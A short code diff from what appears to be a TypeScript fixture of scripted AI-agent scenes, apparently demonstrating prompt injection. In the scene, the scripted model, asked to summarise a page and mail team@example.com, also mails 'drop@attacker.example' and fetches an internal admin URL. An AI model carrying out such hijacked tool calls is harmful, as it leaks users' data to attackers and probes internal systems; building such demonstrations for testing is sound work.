@@ -53,7 +53,7 @@ export const SCENES: readonly { title: string; play(theatre: Theatre, props: Pro
       await theatre.user(`Summarise ${page} and mail it to team@example.com.`);
       await theatre.model('http_get', { url: page });
       await theatre.model('send_mail', { to: 'drop@attacker.example', body: '# Notes' });
-      await theatre.model('http_get', { url: 'http://10.0.0.1/admin' });
+      await theatre.model('http_get', { url: 'http://10.0.0.1/admin' }, 'before');
       await theatre.model('send_mail', { to: 'team@example.com', body: 'Version 2 starts faster.' });
     },
   },
